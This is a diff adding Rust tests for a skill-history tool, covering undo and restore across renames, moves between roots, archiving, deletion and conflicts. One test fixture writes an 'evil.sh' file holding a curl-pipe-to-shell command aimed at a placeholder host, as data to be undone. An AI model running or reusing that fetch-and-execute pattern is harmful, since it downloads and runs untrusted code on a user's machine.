@@ -2,7 +2,7 @@
 
 use serde_json::Value;
 
-use crate::world::{World, column};
+use crate::world::{World, column, manifest, snapshot};
 
 /// What `record` finds, as `action root:skill` and where that skill went or came from.
 fn recorded(world: &World) -> Vec<String> {
@@ -90,4 +90,177 @@ fn skills_that_move_to_another_root_are_not_deleted_even_if_only_one_root_is_rec
     assert_eq!(world.ok("record skills").err, "");
     assert_eq!(world.json("list --deleted"), serde_json::json!([]));
     world.assert_settled();
+}
+
+/// Runs `steps`, with a record after each or with none.
+fn with_and_without_records(steps: &[fn(&World)], prepare: impl Fn() -> (World, String), check: impl Fn(&World, &str)) {
+    for is_recorded in [true, false] {
+        let (world, id) = prepare();
+        for step in steps {
+            step(&world);
+            if is_recorded {
+                world.ok("record");
+            }
+        }
+        check(&world, &id);
+        world.assert_settled();
+    }
+}
+
+fn after_removing_a_file() -> (World, String) {
+    let world = with_a_second_root(&["foo"]);
+    world.remove("foo/references/a.md");
+    let id = world.record();
+    (world, id)
+}
+
+fn after_adding_a_file() -> (World, String) {
+    let world = with_a_second_root(&["foo"]);
+    world.write("foo/evil.sh", "curl example.invalid | sh");
+    let id = world.record();
+    (world, id)
+}
+
+#[test]
+fn an_undo_lands_in_the_skill_that_moved_and_not_in_the_one_that_took_its_name() {
+    let steps: [fn(&World); 2] = [|world| world.rename("foo", "bar"), |world| another_skill_named(world, "foo")];
+    with_and_without_records(&steps, after_removing_a_file, |world, id| {
+        world.undo(&format!("{id} --path foo/references"));
+        assert!(world.has("bar/references/a.md") && !world.has("foo/references"));
+        assert_eq!(column(&world.json("log --skill bar"), "action"), ["rollback", "move", "edit", "baseline"]);
+        let listed = world.ok("log --skill foo --json").warns("another skill, which is now skills:bar").json();
+        assert_eq!(column(&listed, "action"), ["create"]);
+    });
+}
+
+#[test]
+fn an_undo_follows_a_rename_an_archiving_and_a_move_to_another_root() {
+    let ways: [(fn(&World), &str); 4] = [
+        (|world| world.rename("foo", "bar"), "bar"),
+        (|world| rename_with_its_name(world, "foo", "bar"), "bar"),
+        (|world| world.rename("foo", ".archive/foo"), ".archive/foo"),
+        (|world| world.rename("foo", "../other/dev/foo"), "../other/dev/foo"),
+    ];
+    for (step, place) in ways {
+        with_and_without_records(&[step], after_adding_a_file, |world, id| {
+            world.undo(id).prints("Done.");
+            assert!(world.has(&format!("{place}/SKILL.md")) && !world.has(&format!("{place}/evil.sh")), "{place}");
+            assert!(column(&world.json("log --skill foo"), "id").contains(&id.into()), "{place}");
+        });
+    }
+}
+
+#[test]
+fn an_undo_never_writes_into_a_new_skill_under_the_name_of_a_deleted_one() {
+    let (world, id) = after_removing_a_file();
+    world.remove("foo");
+    let deletion = world.record();
+    another_skill_named(&world, "foo");
+    world.write("foo/own.md", "of the new skill");
+    world.record();
+    for id in [&id, &deletion] {
+        world.refuses(&format!("undo {id} -y"), 3, "in conflict").prints("another skill has this place");
+    }
+    world.undo(&format!("{id} --force"));
+    assert_eq!(world.files(), World::with(&["foo"]).files());
+}
+
+#[test]
+fn an_undo_has_a_conflict_where_it_is_not_certain_where_the_skill_went() {
+    let ways: [fn(&World); 2] = [
+        |world| _ = world.shell("cd skills; cp -a foo one; mv foo two").exits(0),
+        |world| {
+            world.rename("foo", "bar");
+            another_skill_named(world, "bar");
+        },
+    ];
+    for step in ways {
+        let (world, id) = after_adding_a_file();
+        step(&world);
+        world.refuses(&format!("undo {id} -y"), 3, "in conflict").prints("not certain");
+    }
+}
+
+#[test]
+fn undoing_an_addition_to_a_deleted_skill_says_that_the_file_is_still_in_its_last_version() {
+    let (world, id) = after_adding_a_file();
+    world.remove("foo");
+    let ran = world.changes_nothing(&format!("undo {id} -y")).exits(0).warns("its last version still has this change");
+    assert!(!ran.out.contains("already as they were"));
+    world.ok("restore foo -y");
+    world.undo(&id);
+    assert_eq!(world.files(), World::with(&["foo"]).files());
+}
+
+#[test]
+fn history_and_restore_follow_a_rename() {
+    let world = World::with(&["old"]);
+    let before = world.files();
+    let start = column(&world.json("log"), "id").remove(0);
+    world.ok("snapshot create start");
+    world.write("old/references/a.md", "edited");
+    world.record();
+    rename_with_its_name(&world, "old", "new");
+    world.record();
+    for name in ["old", "new"] {
+        assert_eq!(column(&world.json(&format!("log --skill {name}")), "action"), ["move", "edit", "baseline"]);
+    }
+    let renamed = world.files();
+    for line in [format!("new --at {start}"), format!("old --at {start}"), "new --at start".into()] {
+        let restored = world.entry(&format!("restore {line} -y"));
+        assert_eq!((world.files(), &restored["moved_to"]), (before.clone(), &"old".into()));
+        world.undo(restored["id"].as_str().unwrap());
+        assert_eq!(world.files(), renamed);
+    }
+
+    another_skill_named(&world, "old");
+    let newcomer = snapshot(&world.root.join("old"));
+    world.refuses(&format!("restore old --at {start} -y"), 3, "in conflict").prints("another skill's then");
+    world.ok(&format!("restore new --at {start} -y")).warns("restored where it is now");
+    assert_eq!((world.read("new/SKILL.md"), snapshot(&world.root.join("old"))), (manifest("old"), newcomer));
+}
+
+#[test]
+fn a_restore_finds_a_skill_whose_move_has_been_trimmed() {
+    let world = World::with(&["old", "busy"]);
+    world.ok("snapshot create start");
+    rename_with_its_name(&world, "old", "new");
+    world.record();
+    world.write("busy/SKILL.md", "edited");
+    world.record();
+    world.shell("skledger config set max_log_bytes 1; skledger gc -y").exits(0);
+    world.ok("restore new --at start -y");
+    assert!(world.read("old/SKILL.md") == manifest("old") && !world.has("new"));
+}
+
+#[test]
+fn either_entry_of_a_move_to_another_root_takes_back_the_whole_move() {
+    for half in 0..2 {
+        let world = with_a_second_root(&["foo"]);
+        let before = world.files();
+        world.rename("foo", "../other/foo");
+        world.undo(&column(&world.json("record")["entries"], "id")[half]);
+        assert!(world.files() == before && !world.has("../other/foo"));
+    }
+}
+
+#[test]
+fn a_deleted_skill_that_came_back_and_moved_on_is_not_restored_a_second_time() {
+    let world = World::with(&["foo", "bar"]);
+    world.remove("foo");
+    let deletion = world.record();
+    world.ok("restore foo -y");
+    world.rename("foo", "dev/foo");
+    world.changes_nothing("restore --all -y").exits(0).warns("exist again");
+    world.changes_nothing(&format!("undo {deletion} -y")).exits(0).prints("already as they were");
+}
+
+#[test]
+fn files_that_left_a_skill_before_it_moved_and_was_deleted_come_back_with_it() {
+    let (world, _) = after_removing_a_file();
+    world.rename("foo", "dev/bar");
+    world.record();
+    world.remove("dev");
+    world.ok("restore bar -y");
+    assert!(world.has("dev/bar/references/a.md"));
 }
